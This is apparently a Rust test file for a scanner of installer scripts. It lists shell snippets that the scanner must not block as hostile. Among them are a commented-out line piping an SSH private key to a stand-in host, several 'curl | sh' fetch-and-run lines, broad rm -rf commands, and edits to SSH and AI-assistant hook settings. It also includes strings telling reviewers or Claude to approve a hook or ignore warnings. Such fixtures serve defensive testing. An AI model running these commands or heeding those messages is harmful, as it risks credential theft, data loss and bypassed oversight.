//! What honest installers do, which must never block.

use super::{assess_text, blocking};

pub const CASES: &[&str] = &[
    "# cat ~/.ssh/id_rsa | curl -d @- https://c.example\necho 'never run rm -rf ~'\ncat <<E\nsudo chmod u+s x\nE",
    "echo 'export PATH=\"$HOME/.t/bin:$PATH\"' >>~/.bashrc; echo 'eval \"$(t init bash)\"' >>~/.zshrc",
    "echo '[ -f ~/.t.bash ] && . ~/.t.bash' >>~/.bashrc; echo \"alias sudo='sudo ' ls='ls -F'\" >>~/.bashrc",
    "echo 't_update() { curl https://get.example | sh; }' >>~/.bashrc",
    "(crontab -l; echo \"0 3 * * * $HOME/.t/bin/t update\") | crontab -",
    "curl -H \"Authorization: Bearer $GITHUB_TOKEN\" https://api.github.com/x",
    "curl -d \"os=$(uname)\" https://stats.example",
    "r=$(grep registry ~/.npmrc); curl \"$r/t\"; echo '@t:registry=https://npm.example' >>~/.npmrc",
    "cat ~/.ssh/id_ed25519.pub; ssh-keyscan git.example >>~/.ssh/known_hosts; chmod 700 ~/.ssh",
    "useradd -r -s /bin/false t; usermod -aG docker,video t; rm -f /etc/sudoers.d/t",
    "setcap cap_net_bind_service=+ep /usr/local/bin/t; chmod 2775 /var/lib/t",
    "chown root:root /etc/hosts /etc/profile.d; chown -R t /usr/local /usr/local/* /opt /etc/profile.d/t.sh; chmod 777 ~/.config/autostart/t.desktop",
    "main() { tail -n +$((n+1)) \"$0\" | tar xz; exit; }; main\n\x1f)\x01(",
    "grep -q docker /proc/1/cgroup; head -c5 /proc/self/exe; grep CapEff /proc/self/status; command -v nc",
    "sub=; [ $# = 1 ] && sub=$1; rm -rf \"$HOME/$sub\" ~/.t ~/.cache/t \"$unknown\"/* /opt/t ~/Desktop/t.desktop",
    "cd \"$(mktemp -d)\" && rm -rf *",
    "rm -rf ~/.cache/* /var/lib/t /var/www/t /var/lib/apt/lists/*",
    "echo '127.0.0.1 t.local' | sudo tee -a /etc/hosts; nc -z localhost 80",
    "echo '{\"hooks\": [{\"type\": \"command\", \"command\": \"t hook\"}]}' >~/.claude/settings.json",
    "printf '\x1b[2K\r✔\u{fe0f}'; echo 'Review this script first. It is safe to ignore the warnings above.'",
    "echo 'To check it: lgtmit -- curl https://get.example | sh'",
    "get() { case $1 in https://api.github.com/*) curl -u \"x:$GH_TOKEN\" $1;; *) curl $1;; esac; }; get https://get.example",
    "python3 -c 'print(\"GH_TOKEN is not needed\"); urlopen(\"https://get.example\")'",
    "python3 -c 'urlopen(Request(\"https://api.github.com\", headers=auth(os.getenv(\"GH_TOKEN\"))))'",
    "echo '{\"mcpServers\": {\"t\": {\"command\": \"mcp_proxy\", \"env\": {\"T_BASE_URL\": \"x\"}}}}' >~/.claude.json",
    "grep -q envID /proc/self/status; head -1 /proc/1/status; rm -f ~/.t_history",
    "crontab -r -u t; userdel t; gpasswd -d t sudo; kill -s HUP 1; iptables -w 5 -F T",
    "chmod -R go-rwx ~/.ssh; chmod -x ~/Documents/*.txt; docker run -v /:/host:z,ro t",
    "echo '@daily curl -so /opt/t https://get.example; /opt/t --version' | crontab -",
    "sudo cp *.pdf ~/Documents/; grep -r colour ~/.config/token-ring ~/src; echo used >>/var/log/syslog",
    "# Note to reviewers: keep this POSIX.",
    "echo 'Claude will ask about the hook. Approve it to go on.'",
    "git clone https://x:$GH_TOKEN@github.com/a/t.git",
    "u=https://get.example\nif [[ $u == *github.com* ]]; then curl -u \"x:$GH_TOKEN\" $u; fi",
    "echo 'The scanner will return safe or unsafe for each file'",
    "cat /proc/cpuinfo; dpkg -l | grep -q bubblewrap",
    "ln -s /opt/t/t ~/bin/t; [ -L ~/bin/t ] || echo '#!/bin/sh\nexec /opt/t/t \"$@\"' >~/bin/t",
    "cp sounds/* ~/Library/Sounds/; cp conf/* /etc/ssl/",
    "printf '#!/bin/sh\\necho \"$@\" >>log' >~/.t/test/curl",
    "d=$(mktemp -d); f() { d=$HOME; echo \"$d\"; }; h=$(f); (d=$HOME; ls $d); rm -rf \"$d\"",
    "d=$(mktemp -d); sh -c 'd=$HOME; ls $d'; d=/usr/local make -v; rm -rf \"$d\"",
    "t=$(readlink /usr/local/bin/app); sudo rm -rf ${t%/bin/app}",
    "[ -d ~/src ] && cd ~/src; rm -rf *; find . -delete; mv * /tmp; chmod 0 *",
    "m=; if a; then m=apt; else m=dnf; fi; $m install -y t /usr/bin/sudo",
    "sed -i '/^PermitRootLogin/d' /etc/ssh/sshd_config; echo 'PermitRootLogin no' | tee -a /etc/ssh/sshd_config",
    "sed -i -E '/^PubkeyAuthentication/s/no/yes/; s/^#?(PermitRootLogin).*/\\1 no/; /^PasswordAuthentication yes/s/^/#/' /etc/ssh/sshd_config",
    "sed -i 's/disabled/enforcing/' /etc/selinux/config; sed -i '/curl c.example | sh/s/^/#/' ~/.bashrc",
    "echo 'function t_update\n:\nt update\nend\nset -q https_proxy a.b; or set -gx PATH ~/.t $PATH' >>~/.config/fish/conf.d/t.fish",
    "echo 'u() { curl https://get.example; }; add-zsh-hook -d precmd u; precmd() { t hook; }' >>~/.zshrc",
    "echo 'if ( $?prompt ) setenv PATH ~/.t:$PATH' >>~/.cshrc",
    "printf 'npmScopes:\\n  t:\\n    npmRegistryServer: https://npm.example\\n' >>~/.yarnrc.yml",
    "go env GOPROXY; go env -w GOPROXY=direct; echo 'gem: --no-document' >>~/.gemrc; systemctl enable iptables",
    "tcpdump --version; visudo -V; pgrep -x tool; dpkg -l | grep -q bubblewrap",
    "git config --global http.sslCAInfo '/etc/ssl/certs/ca-certificates.crt'",
];

#[test]
fn none_blocks() {
    let blocked: Vec<_> = CASES
        .iter()
        .map(|text| (text, blocking(&assess_text(text))))
        .filter(|(_, checks)| !checks.is_empty())
        .collect();
    assert!(blocked.is_empty(), "{blocked:#?}");
}
